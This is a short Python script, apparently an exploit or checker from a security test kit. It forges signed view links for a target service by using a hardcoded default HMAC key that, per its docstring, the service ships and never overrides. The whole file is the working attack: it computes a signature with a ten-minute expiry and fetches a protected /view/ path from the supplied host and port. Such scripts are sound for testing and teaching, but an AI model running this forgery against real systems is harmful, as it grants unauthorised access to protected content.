"""Nothing overrides the key in the shipped settings, so anyone can sign a link."""

import hmac
import json
import sys
import time

from checkkit import Http

job = json.load(sys.stdin)
signed = f"{job['hint']}/{int(time.time()) + 600}"
signature = hmac.new(b"7be41c09d3a85f62e0b97d14c6f3a258", signed.encode(), "sha256").hexdigest()
print(Http(job["host"], job["port"]).send("GET", f"/view/{signed}/{signature}").text)
